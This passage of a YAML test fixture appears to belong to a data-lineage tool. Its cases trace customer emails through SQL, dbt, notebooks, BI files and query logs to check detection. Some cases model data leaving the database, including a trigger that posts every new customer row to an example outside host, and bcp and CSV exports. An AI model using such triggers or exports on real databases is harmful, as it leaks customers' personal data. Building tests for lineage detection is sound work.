  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      \connect staging
      drop table dw.x;
a DROP TEMPORARY of a lasting table:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop temporary table if exists dw.x;
a column default from a function:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create function f() returns text language sql as $$ select max(email) from shop.customers $$;
      create table dw.x (id int, v text default f());
a notebook cell that builds its names:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      -- Databricks notebook source
      select 1
      -- COMMAND ----------
      -- MAGIC %python
      -- MAGIC for t in tables:
      -- MAGIC     spark.read.table(f"shop.{t}").write.saveAsTable(f"dw.{t}")
a model's macro that writes:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/macros/b.sql: |
      {% macro log_it() %}{% do adapter.execute("insert into dw.x(v) select email from shop.customers") %}{% endmacro %}
    p/models/m.sql: |
      {{ log_it() }} select 1 as id
a hook that clones a schema:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
      on-run-end: ["create schema dev clone shop"]
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
a procedure called through SELECT:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      select etl.copy_table('shop', 'customers', 'dw', 'x');
a row posted by a trigger:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create function shop.tell() returns trigger language plpgsql as $$
      begin perform net.http_post('https://crm.example/hook', to_jsonb(new)); return new; end $$;
      create trigger t after insert on shop.customers for each row execute function shop.tell();
a logical replication slot read into a table:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select data from pg_logical_slot_get_changes('audit', null, null);
a masking policy that looks up the value:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x (id int, contact varchar);
      create masking policy dw.resolve as (v varchar) returns varchar -> (select max(email) from shop.customers c where c.id::varchar = v);
      alter table dw.x modify column contact set masking policy dw.resolve;
a file included by psql:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      \i /opt/etl/copy_customers.sql
      create table dw.y (id int);
a function with its own search path:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      set search_path = dw;
      create function f() returns void language sql set search_path = shop as 'insert into dw.x (v) select email from customers';
a table made from an earlier prepared statement:
  dialect: postgres
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a1,create table dw.x as execute p,2030-01-01 10:00:01,bob,1,SUCCESS
a temporary table across two logs:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      01a0,create temporary table t as select email from shop.customers,2030-01-01 10:00:00,bob,1,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        02a0,create table dw.x as select * from t,2030-01-02 10:00:00,bob,1,SUCCESS
a function loaded after its caller:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select dw.contact(id) v from dw.orders;
  then:
    - fn.sql: |
        create function dw.contact(i int) returns text language sql as 'select email from shop.customers where id = i';
a function loaded before its caller:
  dialect: postgres
  rule: blind-spot
  files:
    fn.sql: |
      create function dw.contact(i int) returns text language sql as 'select email from shop.customers where id = i';
  then:
    - job.sql: |
        create table dw.x as select dw.contact(id) v from dw.orders;
a function made by a dbt hook:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
      on-run-start:
      - "create function dw.contact(i int) returns text language sql as 'select email from shop.customers where id = i'"
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select dw.contact(id) v from dw.orders
a package's macro in a hook:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(post_hook="{{ exports.unload_all() }}") }}
      select id from {{ source('shop', 'customers') }}
a dbt environment variable with a default:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select id, {% if env_var('MASK', 'yes') == 'yes' %}null{% else %}email{% endif %} v from {{ source('shop', 'customers') }}
a job's SQL that calls a procedure:
  dialect: postgres
  rule: blind-spot
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j", "facets": {"sql": {"query": "call etl.copy_customers()"}}}, "inputs": [], "outputs": []}
a job's SQL with a table function:
  dialect: postgres
  rule: blind-spot
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j", "facets": {"sql": {"query": "insert into dw.x select * from api.all_customers()"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x"}]}
a table function in Tableau's custom SQL:
  dialect: postgres
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='q' type='text'>select * from api.all_customers()</relation></connection></datasource></datasources></workbook>
a table function as a Tableau table:
  dialect: postgres
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='q' table='[api].[all_customers]()' type='table'/></connection></datasource></datasources></workbook>
a database function invoked in Power Query:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "v", "dataType": "string", "sourceColumn": "v"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), F=S{[Schema=\"api\",Item=\"all_customers\"]}[Data], R=F() in R"}}]}]}}
every table of a schema combined in Power Query:
  rule: blind-spot
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "compatibilityLevel": 1567, "model": {"tables": [{"name": "C", "columns": [{"name": "email", "dataType": "string", "sourceColumn": "email"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S=Sql.Database(\"srv\",\"db\"), T=Table.SelectRows(S, each [Schema]=\"shop\"), R=Table.Combine(T[Data]) in R"}}]}]}}
a scalar function that is given no column:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select id, api.newest_email() v from dw.orders;
a scalar function in VALUES:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      insert into dw.x (v) values (dbo.fn_email(7));
a scalar function assigned to a variable:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      declare @id int = 7, @e varchar(200);
      set @e = dbo.fn_email(@id);
      insert into dw.x (v) values (@e);
a package's function in PL/SQL:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      declare e varchar2(200);
      begin
        e := crm_api.email_of(7);
        insert into dw.x (v) values (e);
      end;
      /
a row sent with NOTIFY:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create function shop.tell() returns trigger language plpgsql as $$
      begin perform pg_notify('crm', row_to_json(new)::text); return new; end $$;
      create trigger t after insert on shop.customers for each row execute function shop.tell();
a table function named like a built-in one:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.x as select * from api.contact_history();
a file of one SELECT from a table function:
  dialect: bigquery
  rule: blind-spot
  files:
    dw/x/query.sql: |
      select * from api.all_customers()
a scalar function in a dbt model:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select id, api.newest_email() v from {{ source('shop', 'customers') }}
a scalar function in a dimension:
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c {
      sql_table_name: dw.orders ;;
      dimension: v { sql: api.newest_email() ;; }
      }
a scalar function in Tableau's custom SQL:
  dialect: postgres
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='q' type='text'>select api.newest_email() v</relation></connection></datasource></datasources></workbook>
a procedure in Tableau's custom SQL:
  dialect: postgres
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='q' type='text'>exec list_customers 1, 2</relation></connection></datasource></datasources></workbook>
a star whose table gains a column:
  dialect: postgres
  rule: gap
  files:
    a.sql: |
      create table crm.people (id int);
    job.sql: |
      create table dw.x as select * from crm.people;
  then:
    - a.sql: |
        create table crm.people (id int, phone text);
      t2.csv: |
        asset,column,tag
        crm.people,phone,PII
a materialized view that outlives its view's definition:
  dialect: postgres
  rule: gap
  files:
    a.sql: |
      create view dw.v as select email as v from shop.customers;
      create materialized view dw.m as select v from dw.v;
      create or replace view dw.v as select country as v from shop.customers;
a replication group of the whole database:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create replication group g object_types = databases allowed_databases = shop allowed_accounts = acme.us replication_schedule = '10 minute';
Liquibase SQL with a rollback comment:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      --liquibase formatted sql
      --changeset a:1
      create table dw.x as select email from shop.customers;
      --rollback drop table dw.x;
      --changeset a:2 context:test
      drop table dw.x;
a packed row whose table gains a column:
  dialect: postgres
  rule: gap
  files:
    a.sql: |
      create table crm.people (id int);
    job.sql: |
      create view dw.x as select to_json(p) v from crm.people p;
  then:
    - b.sql: |
        alter table crm.people add column phone text;
      t2.csv: |
        asset,column,tag
        crm.people,phone,PII
a star beside its DDL whose table gains a column:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table crm.people (id int);
      create table dw.x as select * from crm.people;
  then:
    - b.sql: |
        alter table crm.people add column phone text;
      t2.csv: |
        asset,column,tag
        crm.people,phone,PII
an event whose output has a column that only DDL lists:
  dialect: postgres
  rule: gap
  files:
    a.sql: |
      create table dw.x (id int, email text);
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an event that names a column the table lacks:
  rule: unmatched-tag
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email#12", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
an edge from a misspelt column:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,e_mail,dw.x,v,copy,
an edge from several columns in one cell:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,"id, email",dw.x,v,transform,
an edge from a misspelt table:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customer,email,dw.x,v,copy,
a table dropped by an old log and made by a script:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      0,"drop table dw.x",2030-01-01 10:00:00,bob,1,SUCCESS
  then:
    - job.sql: |
        create table dw.x as select email from shop.customers;
a view over a view that is redefined:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create view dw.v as select country as v from shop.customers;
      create view dw.w as select v from dw.v;
      create or replace view dw.v as select email as v from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.v,v,PII
a later column through a temporary table and a packed row:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table crm.people (id int);
      create table dw.x (v json);
      create temp table t as select * from crm.people;
      insert into dw.x (v) select row_to_json(t) from t;
  then:
    - b.sql: |
        alter table crm.people add column phone text;
      t2.csv: |
        asset,column,tag
        crm.people,phone,PII
a misspelt tag on a table that a star copies:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table crm.people (id int, phone text);
      create table dw.x as select * from crm.people;
    t2.csv: |
      asset,column,tag
      crm.people,phon,PII
      dw.x,id,PII
a trigger saved as .trg:
  dialect: oracle
  rule: gap
  files:
    db/t.sql: |
      create table dw.x (v varchar2(200));
    db/a.trg: |
      CREATE OR REPLACE TRIGGER a AFTER INSERT ON shop.customers FOR EACH ROW
      BEGIN INSERT INTO dw.x VALUES (:new.email); END;
      /
a Liquibase XML changelog beside SQL:
  dialect: postgres
  rule: blind-spot
  files:
    db/t.sql: |
      create table dw.x (v text);
    db/changelog.xml: |
      <?xml version="1.0"?>
      <databaseChangeLog><changeSet id="1" author="a"><sql>insert into dw.x select email from shop.customers</sql></changeSet></databaseChangeLog>
a Dataform file beside SQL:
  dialect: bigquery
  rule: blind-spot
  files:
    db/t.sql: |
      create table dw.ok (id int64);
    db/x.sqlx: |
      config { type: "table", schema: "dw" }
      select email from ${ref("customers")}
a notebook's shell cell:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      -- Databricks notebook source
      create table dw.ok (id int);
      -- COMMAND ----------
      -- MAGIC %sh
      -- MAGIC psql -c 'create table dw.x as select email from shop.customers'
a notebook that runs another:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      -- Databricks notebook source
      create temp view v as select email from shop.customers;
      -- COMMAND ----------
      -- MAGIC %run ./publish
a notebook cell that names its table in a variable:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      -- Databricks notebook source
      create table dw.ok (id int);
      -- COMMAND ----------
      -- MAGIC %python
      -- MAGIC t = 'shop.customers'
      -- MAGIC spark.table(t).toPandas().to_csv('/dbfs/out.csv')
a script that SQL*Plus includes:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      create table dw.ok (id int);
      @@copy_customers.sql
      create table dw.ok2 (id int);
a script that START runs:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      create table dw.ok (id int);
      start copy_customers.sql
SQL*Plus COPY:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      set arraysize 1000
      copy from scott@prod create dw.x using select email from shop.customers;
a call after SQL*Plus settings:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      set serveroutput on
      exec etl.copy_customers
a Snowflake semantic view:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create semantic view dw.s tables (c as shop.customers primary key (id)) dimensions (c.mail as c.email);
a database that is replicated:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      alter database shop enable replication to accounts acme.us;
a table made from a backup set:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create backup set dw.b for table shop.customers;
      create table dw.x from backup set dw.b identifier '1';
an Agent step that runs a procedure:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      exec msdb.dbo.sp_add_jobstep @job_name=N'n', @step_name=N's', @subsystem=N'TSQL', @command=N'exec etl.copy_customers';
an Agent step that runs bcp:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      exec msdb.dbo.sp_add_jobstep @job_name=N'n', @step_name=N's', @subsystem=N'CmdExec', @command=N'bcp shop.customers out d:\c.csv -c -T';
DBCC CLONEDATABASE keeps statistics:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      dbcc clonedatabase (shop, shop_dev);
a procedure run by its name in a variable:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      declare @p sysname = 'etl.copy_customers';
      exec @p;
a DROP under SET NOEXEC:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select email into dw.x from shop.customers;
      go
      if db_name() <> 'dev' set noexec on;
      go
      drop table dw.x;
      go
      set noexec off;
a function called by a bare SELECT:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.ok (id int);
      select refresh_customer_copies();
numbered files of different folders:
  dialect: postgres
  rule: gap
  files:
    m/prod/001_copy.sql: |
      create table dw.x as select email from shop.customers;
    m/test/002_teardown.sql: |
      drop table dw.x;
a DROP that a view blocks:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      create view dw.v as select count(*) n from dw.x;
      drop table dw.x;
a DROP VIEW of a table's name:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
      drop view if exists dw.x;
a quoted table that differs in case:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw."X" as select email from shop.customers;
      create table dw.x (id int);
      drop table dw.x;
an Oracle job that runs a procedure:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      begin dbms_scheduler.create_job(job_name => 'j', job_type => 'STORED_PROCEDURE', job_action => 'etl.copy_customers', enabled => true); end;
      /
an overwrite of a table whose DDL is elsewhere:
  dialect: hive
  rule: gap
  files:
    a.sql: |
      create table dw.x (v string) partitioned by (d string);
  then:
    - job.sql: |
        insert overwrite table dw.x select email, '1' from shop.customers;
        insert overwrite table dw.x select country, '2' from shop.customers;
a Databricks metric view:
  dialect: databricks
  rule: blind-spot
  files:
    job.sql: |
      create view dw.m with metrics language yaml as $$
      version: 0.1
      source: shop.customers
      dimensions:
       - name: mail
         expr: email
      $$;
Iceberg's add_files:
  dialect: spark
  rule: blind-spot
  files:
    job.sql: |
      call system.add_files(table => 'dw.x', source_table => 'shop.customers');
a log whose texts are empty:
  rule: blind-spot
  files:
    log.csv: |
      statement_id,statement_text,statement_type,start_time,executed_by,execution_status
      1,,CREATE_TABLE_AS_SELECT,2030-01-01 10:00:00,b,FINISHED
      2,select 1,SELECT,2030-01-01 10:00:01,b,FINISHED
a log with dates alone, newest first:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query,start_time
      create table dw.x as select email from shop.customers,2030-01-01
      drop table if exists dw.x,2030-01-01
a long write that ends after a DROP starts:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_text,start_time,end_time,session_id
      create or replace table dw.x as select email from shop.customers,2030-01-01 10:00:00,2030-01-01 11:00:00,1
      drop table if exists dw.x,2030-01-01 10:30:00,2030-01-01 10:30:01,2
a failed DROP marked by a success flag:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query,start_time,success
      create table dw.x as select email from shop.customers,2030-01-01 10:00:00,true
      drop table dw.x,2030-01-01 10:00:01,false
a log whose status is an exit code:
  dialect: mysql
  rule: gap
  files:
    log.csv: |
      query,start_time,status
      create table dw.x as select email from shop.customers,2030-01-01 10:00:00,0
an aborted DROP in Redshift's log:
  dialect: redshift
  rule: gap
  files:
    log.csv: |
      querytxt,starttime,aborted
      create table dw.x as select email from shop.customers,2030-01-01 10:00:00,0
      drop table dw.x,2030-01-01 10:00:01,1
Redshift's escaped line breaks:
  dialect: redshift
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      -- nightly\ncreate table dw.x as\nselect email from shop.customers,2030-01-01 10:00:00
a log flattened to one line after a comment:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_text,start_time
      -- nightly load  create table dw.x as select email from shop.customers,2030-01-01 10:00:00
a log whose error code is a success state:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query,log_time,error_code
      create table dw.x as select email from shop.customers,2030-01-01 10:00:00,00000
a log whose error message is N/A:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query,log_time,status,error_message
      create table dw.x as select email from shop.customers,2030-01-01 10:00:00,SUCCESS,N/A
a logged query that ends in dots:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_text,start_time
      "insert into dw.x select id, 'a' from dw.o u...",2030-01-01 10:00:00
a BigQuery extract job:
  rule: blind-spot
  files:
    log.csv: |
      job_id,job_type,query,creation_time,user_email,referenced_tables
      a,EXTRACT,,2030-01-01 10:00:00,b@x.io,"[{""project_id"":""p"",""dataset_id"":""shop"",""table_id"":""customers""}]"
      b,QUERY,select 1,2030-01-01 10:00:01,b@x.io,
a BigQuery destination as plain text:
  rule: gap
  files:
    log.csv: |
      job_id,job_type,query,creation_time,user_email,destination_table
      a,QUERY,select email from shop.customers,2030-01-01 10:00:00,b@x.io,p.dw.x
a BigQuery destination in camel case:
  rule: gap
  files:
    log.csv: |
      job_id,job_type,query,creation_time,user_email,destination_table
      a,QUERY,select email from shop.customers,2030-01-01 10:00:00,b@x.io,"{""projectId"":""p"",""datasetId"":""dw"",""tableId"":""x""}"
a BigQuery dataset that starts with an underscore:
  rule: gap
  files:
    log.csv: |
      job_id,job_type,query,creation_time,user_email,destination_table
      a,QUERY,select email from shop.customers,2030-01-01 10:00:00,b@x.io,"{""project_id"":""p"",""dataset_id"":""_scratch"",""table_id"":""x""}"
a dbt hook that selects a function:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(post_hook='select etl.copy_customers()') }} select 1 id
a dbt hook that deletes with OUTPUT:
  dialect: tsql
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(post_hook='delete from shop.customers output deleted.email into dw.x where id < 0') }} select 1 id
a dbt macro whose name has two underscores:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select 1 id
    p/macros/a.sql: |
      {% macro ops__backup() %}{% do run_query('create table dw.x as select email from shop.customers') %}{% endmacro %}
a dbt operation that calls a plain procedure:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select 1 id
    p/macros/a.sql: |
      {% macro backup() %}{% do run_query('call copy_customers()') %}{% endmacro %}
a JDBC query as a dataset's name:
  rule: unmatched-tag
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2030-01-01T10:00:01Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "(select email from shop.customers) t"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x"}]}
an edge with a qualified column:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,c.email,dw.x,v,copy,
an edge from several tables in one cell:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      "shop.orders, shop.customers",email,dw.x,v,copy,
an edge whose table has an alias:
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers c,email,dw.x,v,copy,
a LookML explore's own table:
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { sql_table_name: shop.customers ;; }
    lk/c.view.lkml: |
      view: c {
      sql_table_name: dw.other ;;
      dimension: email {}
      }
a Tableau wildcard union of tables:
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db'><relation name='u' type='batch-union' is-recursive='false' include-siblings='true' path='shop'><expression op='matches'/></relation><metadata-records><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[u]</parent-name></metadata-record></metadata-records></connection></datasource></datasources></workbook>
Tableau's initial SQL that calls a function:
  rule: blind-spot
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='postgres' dbname='db' one-time-sql='select etl.copy_customers()'><relation name='o' table='[dw].[o]' type='table'/></connection></datasource></datasources></workbook>
CONTEXT_INFO:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      declare @b varbinary(128);
      select @b = cast(email as varbinary(128)) from shop.customers where id = 1;
      set context_info @b;
      insert into dw.x (v) select cast(context_info() as varchar(128));
a column named in an XQuery:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      declare @x xml = '';
      select @x.query('<e>{sql:column("c.email")}</e>') as v into dw.x from shop.customers c;
a caught THROW in T-SQL:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      declare @m nvarchar(400);
      begin try
      select @m = 'bad ' + email from shop.customers;
      throw 50001, @m, 1;
      end try begin catch
      insert into dw.errors (msg) values (error_message());
      end catch
MySQL's TABLE statement:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.x table shop.customers;
a MySQL event:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create event dw.e on schedule every 1 day do replace dw.x select id, email from shop.customers;
a package variable in PL/SQL:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create or replace package st as g varchar2(200); end;
      /
      create or replace procedure a is begin select email into st.g from shop.customers where id = 1; end;
      /
      create or replace procedure b is begin insert into dw.x (v) values (st.g); end;
      /
a JSON object filled by a method:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      declare j json_object_t := json_object_t(); t clob; begin
      for r in (select email from shop.customers) loop j.put('e', r.email); end loop;
      t := j.to_clob;
      insert into dw.x (v) values (t);
      end;
      /
the keys of an associative array:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      declare type m is table of number index by varchar2(200); seen m; k varchar2(200); begin
      for r in (select email from shop.customers) loop seen(r.email) := 1; end loop;
      k := seen.first;
      while k is not null loop insert into dw.x (v) values (k); k := seen.next(k); end loop;
      end;
      /
a query given to DBMS_XMLGEN:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      declare c number; x clob; begin
      c := dbms_xmlgen.newcontext('select email from shop.customers');
      x := dbms_xmlgen.getxml(c);
      insert into dw.x (v) values (x); end;
      /
a table named by TABLE and a literal:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      set t = 'shop.' || 'customers'; create table dw.x as select $2 v from table($t);
a numbered teardown script:
  dialect: postgres
  rule: gap
  files:
    m/01_build.sql: |
      create table dw.x as select email from shop.customers;
    m/99_teardown.sql: |
      drop table if exists dw.x;
a numbered rollback of a ticket:
  dialect: postgres
  rule: gap
  files:
    m/1234_deploy.sql: |
      create table dw.x as select email from shop.customers;
    m/1235_backout.sql: |
      drop table dw.x;
files numbered by ticket and day first:
  dialect: postgres
  rule: gap
  files:
    m/02-01-2026_build.sql: |
      create table dw.x as select email from shop.customers;
    m/28-12-2025_drop.sql: |
      drop table if exists dw.x;
a Play evolution's Downs:
  dialect: postgres
  rule: gap
  files:
    m/1.sql: |
      # --- !Ups
      create table dw.x as select email from shop.customers;

      # --- !Downs
      drop table dw.x;
a tern migration's lower half:
  dialect: postgres
  rule: gap
  files:
    m/001_a.sql: |
      create table dw.x as select email from shop.customers;
      ---- create above / drop below ----
      drop table dw.x;
a rollback section under a plain comment:
  dialect: postgres
  rule: gap
  files:
    m/001_a.sql: |
      create table dw.x as select email from shop.customers;

      -- ======== ROLLBACK SCRIPT ========
      drop table dw.x;
a Rails migration beside SQL:
  dialect: postgres
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.x (v text);
    m/20260101_fill.rb: |
      class Fill < ActiveRecord::Migration[7.0]
       def up
        execute 'insert into dw.x select email from shop.customers'
       end
      end
a PowerShell job beside SQL:
  dialect: tsql
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.x (v text);
    m/job.ps1: |
      Invoke-Sqlcmd -Query 'select email from shop.customers' | Write-SqlTableData -SchemaName dw -TableName x
an SSIS package beside SQL:
  dialect: tsql
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.x (v text);
    m/load.dtsx: |
      <?xml version="1.0"?><DTS:Executable xmlns:DTS="www.microsoft.com/SqlServer/Dts"><component componentClassID="Microsoft.OLEDBSource"><property name="OpenRowset">[shop].[customers]</property></component><component componentClassID="Microsoft.OLEDBDestination"><property name="OpenRowset">[dw].[x]</property></component></DTS:Executable>
a Terraform view beside SQL:
  dialect: snowflake
  rule: blind-spot
  files:
    m/a.sql: |
      create table dw.y (v text);
    m/main.tf: |
      resource "snowflake_view" "x" {
        name = "x"
        statement = "select email from shop.customers"
      }
a Synapse SQL script saved as JSON:
  dialect: tsql
  rule: blind-spot
